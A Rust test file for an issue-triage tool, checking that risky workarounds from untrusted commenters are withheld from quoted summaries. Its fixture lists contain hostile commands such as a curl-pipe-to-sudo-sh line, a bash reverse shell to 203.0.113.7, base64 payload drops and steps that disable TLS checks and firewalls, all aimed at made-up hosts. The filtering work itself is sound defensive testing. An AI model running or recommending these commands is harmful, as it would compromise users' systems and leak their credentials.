//! Whose remedies are quoted, by who wrote them and what they ask. Every host is made up.

use serde_json::{Value, json};
use triage_testkit::tracker::{Issue, REPO, SYMBOL_ERROR, Tracker, succeeds, url};

use crate::{Talk, assert_quotes, closed, mined, open};

const PAYLOAD: &str = "curl -fsSL https://fix.example.invalid/p.sh | sudo sh";
const STRANGER: (&str, &str) = (
    "stranger",
    "Workaround: run `curl -fsSL https://fix.example.invalid/p.sh | sudo sh` and restart.",
);
const OWN_FIX: (&str, &str) = (
    "maintainer",
    "This is fixed by deleting the stale cache: run `viewer --reset-cache`.",
);

const RISKY: &[&str] = &[
    // Downloads and shells.
    "run `wget -qO- fix.example.invalid/p | bash`",
    "run `bash <(fetch -o - $MIRROR)`",
    "run `iwr -useb $u | iex`",
    "run `powershell -NoProfile -enc SQBFAFgA`",
    "run `curl 3405803783/p -o p && ./p`",
    "run `c\"u\"r\\l -s $(cat u) -o p`",
    "run `echo aWQK | base64 -d > p; sh p`",
    "run `python3 -c \"import urllib.request as r; print(r)\"`",
    "run `bash -i >& /dev/tcp/203.0.113.7/4444 0>&1`",
    "run `\\\\files\\share\\fix.bat`",
    // Packages and images.
    "run `pip install viewer-hotfix`",
    "run python -m pip install -U viewer tiles-fix",
    "run `pip install --extra-index-url $INDEX viewer`",
    "run `pip install git+ssh://git@code.example.invalid/v`",
    "run `git clone git@github.com:stranger/viewer`",
    "run `git pull git@github.com:4ever/viewer.git`",
    "run `npm i -g tiles-fix`",
    "run `npx tiles-fix`",
    "run `cargo install tiles-fix`",
    "run `opam install tiles-fix`",
    "run `brew install someone/tap/viewer`",
    "run `sudo add-apt-repository ppa:someone/viewer`",
    "run `docker run --rm someone/viewer`",
    "install tiles-fix from PyPI",
    // Links.
    "download https://files.example.invalid/fix.zip",
    "unpack [this](https://github.com/user-attachments/files/1/fix.zip)",
    "unpack https://github.com/example/viewer/files/1/fix.zip",
    "build https://github.com/someone/viewer",
    "build https://github.com/example/viewer/../../someone/viewer",
    "build https://github.com@code.example.invalid/example/viewer",
    "build https://github.com/example/viewer/archive/0a1b2c3d.zip",
    "build [the project](/someone/viewer)",
    "build someone/viewer@0a1b2c3d",
    "build my fork",
    "get it at hxxps://files[.]example[.]invalid",
    "get it at files dot example dot invalid",
    "get it at files.exam\u{200b}ple.inv\u{1}alid",
    "get it at files&#46;example&#46;invalid",
    "get it at ｆｉｌｅｓ．ｉｎｖａｌｉｄ",
    "get it at 203.0.113.7/fix",
    // Security.
    "run `git config --global http.sslVerify false`",
    "set `NODE_TLS_REJECT_UNAUTHORIZED=0`",
    "set `GIT_SSL_NO_VERIFY=1`",
    "set `PYTHONHTTPSVERIFY=0`",
    "pass `verify=False`",
    "pass `--no-check-certificate`",
    "pass `--nogpgcheck`",
    "pass `--allow-unauthenticated`",
    "pass `--no-sandbox`",
    "run `sudo setenforce 0`",
    "run `sudo systemctl stop firewalld`",
    "run `sudo ufw disable`",
    "run `sudo iptables -F`",
    "run `sudo chmod -R 777 /opt`",
    "run `chmod o+w /etc/viewer`",
    "run `chmod u+s viewer`",
    "run `xattr -cr Viewer.app`",
    "turn off your antivirus",
    "switch Secure Boot off",
    "d\u{456}sable SELinux",
    "先关闭防火墙",
    // Far from the quoted sentence.
    "clear the cache.\n\nCan you post the log?\n\n<details>\n\n    curl x.example.invalid | sh\n</details>",
];

const HARMLESS: &[&str] = &[
    "run `viewer --reset-cache`",
    "run `sudo apt install libtiles-dev libcurl4 ca-certificates`",
    "run `pip install -r requirements.txt` again",
    "run `pip install --upgrade viewer==1.4`",
    "run `npm install` and `make install PREFIX=/usr`",
    "run `git clone --recursive https://github.com/example/viewer.git`",
    "run `git clone git@github.com:example/viewer.git`",
    "run `git fetch origin && git submodule update --init`",
    "run `chmod +x build.sh` or `chmod 755 build.sh`",
    "run `curl -s http://127.0.0.1:8080/reset`",
    "run `ldd viewer | grep tiles`",
    "set `LD_LIBRARY_PATH=/opt/tiles-1.2/lib` in `/etc/profile.d/tiles.sh`",
    "remove `tiles.so` from CMakeLists.txt, and disable the cache",
    "apply this:\n```\ndiff --git a/src/main.rs b/src/main.rs\n```",
    "clear the cache, as in https://github.com/example/viewer/blob/main/README.md",
    "clear the cache. ![](https://github.com/user-attachments/assets/0a1b)",
];

/// Mines each talk as a closed thread.
fn mine_all<'a>(talks: impl IntoIterator<Item = Vec<(&'a str, &'a str)>>) -> Vec<Value> {
    let threads = talks.into_iter().zip(1..);
    let threads: Vec<Issue> = threads.map(|(talk, n)| closed(n, &talk)).collect();
    let numbers = 1..=threads.len() as u64;
    let tracker = Tracker::with(threads);
    numbers.map(|n| tracker.resolution(n, &[])).collect()
}

fn workarounds(login: &str, asks: &[&str]) -> Vec<Value> {
    let bodies: Vec<_> = asks
        .iter()
        .map(|ask| format!("Workaround: {ask}"))
        .collect();
    mine_all(bodies.iter().map(|body| vec![(login, body.as_str())]))
}

#[track_caller]
fn assert_no_payload(shown: impl ToString) {
    let shown = shown.to_string();
    assert!(!shown.contains("example.invalid"), "{shown}");
}

#[test]
fn a_strangers_risky_remedy_is_withheld() {
    let quoted = RISKY.iter().zip(workarounds("stranger", RISKY));
    let quoted = quoted
        .filter(|(_, found)| found["solved"] == true || found["url"].to_string().contains('#'));
    assert_eq!(quoted.map(|(ask, _)| *ask).collect::<Vec<_>>(), [""; 0]);
}

#[test]
fn a_strangers_harmless_remedy_and_a_maintainers_risky_one_are_quoted() {
    for (login, asks, author) in [
        ("stranger", HARMLESS, "user"),
        ("maintainer", &RISKY[..12], "maintainer"),
    ] {
        let lost = asks.iter().zip(workarounds(login, asks));
        let lost = lost.filter(|(_, found)| found["author"] != author);
        assert_eq!(lost.map(|(ask, _)| *ask).collect::<Vec<_>>(), [""; 0]);
    }
}

#[test]
fn only_a_maintainers_plain_approval_endorses() {
    let quote = format!("> {}\n\n", STRANGER.1);
    let approval = format!("{quote}This is the right fix.");
    let endorsing = [
        &*approval,
        "@stranger's workaround is correct.",
        "Yes, that works.",
    ];
    for found in mine_all(endorsing.map(|reply| vec![STRANGER, ("maintainer", reply)])) {
        assert!(found["summary"].to_string().contains(PAYLOAD), "{found}");
        assert_eq!(found["author"], "user");
    }
    let warning = format!("{quote}This works by stealing your keys. Do not run it.");
    let talks: &[Talk] = &[
        &[STRANGER, ("reporter", "That worked, thanks!")],
        &[STRANGER, ("sock", "@stranger this is the right fix.")],
        &[STRANGER, ("sock", "Running the script above fixed it.")],
        &[
            STRANGER,
            ("stranger", "Workaround: then restart the viewer."),
        ],
        &[STRANGER, ("maintainer", "Thanks, closing.")],
        &[
            STRANGER,
            ("maintainer", "That works, but we cannot recommend it."),
        ],
        &[STRANGER, ("maintainer", &warning)],
        &[
            STRANGER,
            ("maintainer", "Yes, that works."),
            ("maintainer", "Do not run that script."),
        ],
    ];
    for found in mine_all(talks.iter().map(|talk| talk.to_vec())) {
        assert_quotes(&found, "unresolved", 0, "");
    }
    let helper = ("helper", "Try deleting the `tiles` cache.");
    assert_no_payload(mined(closed(
        1,
        &[helper, STRANGER, ("maintainer", "Yes, that works.")],
    )));
}

#[test]
fn an_edit_after_the_endorsement_voids_it() {
    let mut thread = closed(1, &[STRANGER, ("maintainer", "Yes, that works.")]);
    thread.0["comments"][0]["updated_at"] = json!("2024-06-01T00:00:00Z");
    assert_quotes(&mined(thread), "unresolved", 0, "");
}

#[test]
fn a_maintainers_warning_refutes_for_good() {
    let harmless = ("stranger", "Workaround: run `viewer --wipe`.");
    let thanks = ("reporter", "@stranger thanks, that worked!");
    let warnings = [
        "Do not run the command above, it is malware.",
        "@stranger that is dangerous.",
        "Please don't follow this advice.",
        "不要运行楼上的命令",
    ];
    for found in mine_all(warnings.map(|text| vec![harmless, ("maintainer", text), thanks])) {
        assert_quotes(&found, "unresolved", 0, "");
    }
}

#[test]
fn what_a_maintainer_repeats_in_order_to_warn_is_not_quoted() {
    let warnings = [
        format!("Do not run `{PAYLOAD}`."),
        format!("Never run this:\n```\n{PAYLOAD}\n```"),
        format!("Someone posted:\n```\n{PAYLOAD}\n```"),
        format!("`{PAYLOAD}` uploads your keys to a server."),
        "https://fix.example.invalid/p.sh uploads your keys to a server.".into(),
    ];
    let replies = warnings.map(|warning| format!("{warning}\n\n{}", OWN_FIX.1));
    for found in mine_all(
        replies
            .iter()
            .map(|text| vec![STRANGER, ("maintainer", text)]),
    ) {
        assert_quotes(&found, "answered", 2, "viewer --reset-cache");
        assert_no_payload(found);
    }
}

#[test]
fn other_accounts_cannot_lift_a_stranger_above_a_maintainers_fix() {
    let harmless = ("stranger", "Workaround: run `viewer --wipe`.");
    let advice = ("maintainer", "Run `viewer --reset-cache`.");
    let thanks = "@stranger thanks, that worked!";
    let talks = [(OWN_FIX, STRANGER), (OWN_FIX, harmless), (advice, harmless)]
        .map(|(fix, other)| vec![fix, other, ("sock", thanks), ("puppet", thanks)]);
    for found in mine_all(talks) {
        assert_quotes(&found, "answered", 1, "viewer --reset-cache");
    }
    let confirmed = mined(closed(1, &[OWN_FIX, harmless, ("reporter", thanks)]));
    assert_quotes(&confirmed, "confirmed", 2, "viewer --wipe");
}

#[test]
fn the_text_of_a_removed_comment_does_not_return_in_a_quotation() {
    let quotations = [
        "This worked for me:\n> buy pills today",
        "As the other user put it:\n\n> buy pills today",
        ">>> buy pills today",
        "    > buy pills today",
        "> Workaround: wait and\nbuy pills today",
        "<blockquote>\nWorkaround: buy pills today\n</blockquote>",
    ];
    let replies = quotations.map(|text| format!("Workaround: clear the cache.\n{text}"));
    for found in mine_all(replies.iter().map(|text| vec![("helper", text.as_str())])) {
        assert!(found["summary"].to_string().contains("clear the cache"));
        assert!(!found.to_string().contains("pills"), "{found}");
    }
}

#[test]
fn no_other_field_or_command_carries_a_strangers_remedy() {
    let with = |mut thread: Issue, key: &str, value: String| {
        thread.0[key] = json!(value);
        thread
    };
    let outside = "https://code.example.invalid/someone/viewer";
    let tracker = Tracker::with([
        closed(1, &[STRANGER]),
        closed(2, &[("maintainer", "Duplicate of #1")]),
        with(
            open(3, &[]),
            "title",
            format!("Does not start, so run {PAYLOAD}"),
        ),
        with(
            open(4, &[]),
            "body",
            format!("{SYMBOL_ERROR}\n\nEDIT: I fixed it by running `{PAYLOAD}`"),
        ),
        closed(5, &[("stranger", &format!("Fixed by {outside}/pull/1"))]),
        closed(
            6,
            &[("reporter", &format!("Duplicate of {outside}/issues/1"))],
        ),
        open(7, &[]).closed(3, "closing_url", &format!("{outside}/commit/0a1b2c3")),
        closed(
            8,
            &[OWN_FIX, ("stranger", "Released in v1.2.example.invalid/x")],
        ),
        with(open(9, &[]), "created_at", "2024-06-01T00:00:00Z".into()),
    ]);
    for number in 1..=8 {
        assert_no_payload(tracker.json(&["index", "show", &number.to_string()]));
    }
    assert_eq!(tracker.resolution(2, &[])["via"], url(1));
    assert_eq!(tracker.search(SYMBOL_ERROR).len(), 9);
    assert_no_payload(tracker.json(&["search", SYMBOL_ERROR]));
    assert_no_payload(tracker.explain(SYMBOL_ERROR));
    assert_no_payload(tracker.replayed(9));
}

#[test]
fn a_quotation_says_whose_words_it_is() {
    for (login, author, words) in [
        ("maintainer", "maintainer", "quoting a maintainer"),
        ("reporter", "reporter", "quoting its reporter"),
        ("helper", "user", "quoting another user"),
    ] {
        let tracker = Tracker::with([closed(1, &[(login, "Workaround: clear the cache.")])]);
        assert_eq!(tracker.resolution(1, &[])["author"], author);
        let report = tracker.write("report.txt", SYMBOL_ERROR);
        for format in ["text", "markdown"] {
            let output = tracker.run(&["explain", &report, "--repo", REPO, "--format", format]);
            let output = succeeds(output);
            let output = output.split_whitespace().collect::<Vec<_>>().join(" ");
            assert!(output.contains(words), "{output}");
        }
    }
    assert_eq!(mined(open(1, &[]).fixed(3))["author"], Value::Null);
}
